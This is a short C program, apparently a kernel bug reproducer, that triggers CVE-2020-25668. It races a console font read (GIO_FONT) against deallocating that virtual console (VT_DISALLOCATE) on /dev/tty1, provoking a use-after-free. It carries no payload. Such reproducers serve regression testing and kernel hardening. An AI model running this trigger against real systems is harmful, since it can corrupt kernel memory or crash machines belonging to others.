// CVE-2020-25668: the font of the foreground console is read while that console is given up.
#include "two_calls.h"

#include <linux/kd.h>
#include <linux/vt.h>

static void switch_to(int console) {
    MUST(ioctl(file, VT_ACTIVATE, console));
    MUST(ioctl(file, VT_WAITACTIVE, console));
}

static void read_font(void) {
    static char font[8192];
    ioctl(file, GIO_FONT, font);
}

static void give_up_console(void) {
    switch_to(1);
    ioctl(file, VT_DISALLOCATE, 2);
}

int main(void) {
    MUST(file = open("/dev/tty1", O_RDWR | O_NOCTTY));
    switch_to(2);
    run_both(read_font, give_up_console);
    return close(file);
}
